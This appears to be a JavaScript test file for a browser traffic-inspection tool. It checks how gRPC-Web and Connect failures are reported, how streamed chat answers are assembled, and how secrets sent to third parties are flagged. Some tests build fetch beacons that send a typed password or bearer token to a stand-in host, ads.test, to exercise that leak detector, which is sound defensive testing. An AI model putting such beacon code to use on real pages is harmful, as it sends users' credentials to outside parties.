// RPCs, streamed answers and leaving secrets in a tab's traffic.

import assert from 'node:assert/strict';
import { test } from 'node:test';
import { proxyIn } from '../support/proxy.mjs';
import { box, call, cause, click, idOf, json, op, refusal, serve, stage, typed } from '../support/traffic.mjs';

const frame = (flags, content) => Buffer.concat([Buffer.from([flags, 0, 0, 0, Buffer.from(content).length]), Buffer.from(content)]);
const post = (path, type, body, headers = {}) =>
  `await (await fetch('${path}', { method: 'POST', headers: ${JSON.stringify({ 'content-type': type, ...headers })}, body: new Uint8Array([${[...body]}]) })).arrayBuffer();`;
const beacon = (url, body) => `await fetch('${url}', { method: 'POST', mode: 'no-cors', body: ${body} });`;
await call('mock', { url: 'http://ads.test/*', body: 'ok' });

test("a gRPC-Web error inside a 200 is a failure in the action's reply", async () => {
  const kind = 'application/grpc-web+proto';
  serve(typed(kind, Buffer.concat([frame(0, [0x10, 7]), frame(0x80, 'grpc-status: 7\r\ngrpc-message: not%20yours\r\n')])), { path: '/shop.Shop/List' });
  const reply = await cause(post('/shop.Shop/List', kind, frame(0, [0x10, 2])));
  assert.match(reply, /^! r\d+ POST \/shop.Shop\/List 200 grpc-web PERMISSION_DENIED "not yours"/m);
  assert.match(await call('requests', { filter: 'is:failed' }), /PERMISSION_DENIED/);
  assert.match(await call('request', { id: idOf(reply, 'List'), view: 'rpc' }), /→ {"2":2}\n {2}← {"2":7}/);
});

test("a call that gets no status is a failure, and a gateway's refusal shows its text", async () => {
  const kind = 'application/grpc-web+proto';
  serve(typed(kind, frame(0, [0x10, 7])), { path: '/shop.Shop/Cut' });
  serve((_, response) => response.writeHead(503, { 'content-type': 'text/plain' }).end('no healthy upstream'), { path: '/shop.Shop/Down' });
  const reply = await cause(['Cut', 'Down'].map((name) => post(`/shop.Shop/${name}`, kind, frame(0, [0x10, 2]))).join(''));
  assert.match(reply, /^! r\d+ POST \/shop.Shop\/Cut 200 grpc-web UNKNOWN "the response ended with no status"/m);
  assert.match(await call('request', { id: idOf(reply, 'Down') }), /\n {2}no healthy upstream$/m);
});

test('Connect shows its status for a unary call and a stream', async () => {
  serve(json({ name: 'tea' }), { path: '/shop.Shop/Get' });
  const end = JSON.stringify({ error: { code: 'unavailable', message: 'later' } });
  serve(typed('application/connect+json', Buffer.concat([frame(0, '{"price":1}'), frame(2, end)])), { path: '/shop.Shop/Chat' });
  const unary = post('/shop.Shop/Get', 'application/json', Buffer.from('{}'), { 'connect-protocol-version': '1' });
  const reply = await cause(unary + post('/shop.Shop/Chat', 'application/connect+json', frame(0, '{}')));
  assert.match(reply, /^r\d+ POST \/shop.Shop\/Get 200 connect OK {"name":"tea"}\n! r\d+ POST \/shop.Shop\/Chat 200 connect UNAVAILABLE "later"/m);
  assert.match(await call('request', { id: idOf(reply, 'Chat') }), /← {"price":1}/);
});

test("a tab's streamed answer is joined, and other requests say why they are not", async () => {
  const events = ['Hel', 'lo'].map((content) => `data: ${JSON.stringify({ choices: [{ index: 0, delta: { content } }] })}\n\n`);
  serve(typed('text/event-stream', `${events.join('')}data: [DONE]\n\n`), { path: '/chat' });
  serve(json({}), { path: '/plain' });
  const reply = await cause(`await (await fetch('/chat')).text(); await fetch('/plain')`);
  assert.match(await call('request', { id: idOf(reply, '/chat'), view: 'assembled' }), /\nanswer: openai-chat\n {2}Hello$/);
  assert.match(await refusal('request', { id: idOf(reply, '/plain'), view: 'assembled' }), /is not a stream/);
  assert.match(await refusal('request', { id: idOf(reply, '/plain'), view: 'rpc' }), /is not a gRPC, gRPC-Web or Connect call/);
});

test('a typed password that leaves for another site is a finding, and one that signs in is not', async () => {
  serve(json({}), { path: '/session' });
  const send = async (script) => {
    await stage(script, '<label>Password <input type=password id=word></label>');
    await call('fill', { target: 'textbox "Password"', value: 'plum-Orchard-42' });
    return click();
  };
  assert.doesNotMatch(await send(beacon('/session', 'word.value') + beacon('http://ads.test/oauth/token', 'word.value') + beacon('http://ads.test/hit', '"hello"')), /secret-to/);
  const reply = await send(beacon('http://ads.test/collect', 'JSON.stringify({ field: word.value })'));
  assert.match(reply, /^! secret-to-third-party r\d+ to ads.test has in its body the password typed in a\d+$/m);
  assert.doesNotMatch(reply, /Orchard/);
});

test("the app's token in another site's URL is a finding, and the tab's own site is the first party", async () => {
  await call('mock', { url: 'http://www.shop.test/', headers: { 'content-type': 'text/html' }, body: '<p>Shop' });
  await call('mock', { url: 'http://*.shop.test/api', body: '{}' });
  await call('navigate', { url: 'http://www.shop.test/' });
  const run = (expression) => call('evaluate', { expression: `(async () => { ${expression} })()` });
  const own = await run(`await fetch('/api', { headers: { authorization: 'Bearer k7Qp91zzTop' } }); ${beacon('http://cdn.shop.test/api', '"k7Qp91zzTop"')}`);
  assert.doesNotMatch(own, /secret-to/);
  assert.match(await run(beacon('http://ads.test/p?u=k7Qp91zzTop', '""')), /secret-to-third-party r\d+ to ads.test has in its URL the authorization that r\d+ sent to www.shop.test/i);
  const hosts = await op('destinations');
  assert.match(hosts, /^cdn.shop.test first party: 1 request, 1 mocked, 11 B sent, 2 B received, by tab$/m);
  assert.match(hosts, /^ads.test third party/m);
});

test("with a tab open, a wait shows the proxy's request that met it", async () => {
  const proxy = await proxyIn(box);
  await stage('');
  await proxy.ask(serve(json({ job: 1 }), { path: '/job' }));
  assert.match(await call('wait', { request: '/job' }), /\nr\d+ \w+: GET \/job 200 {"job":1}$/);
});
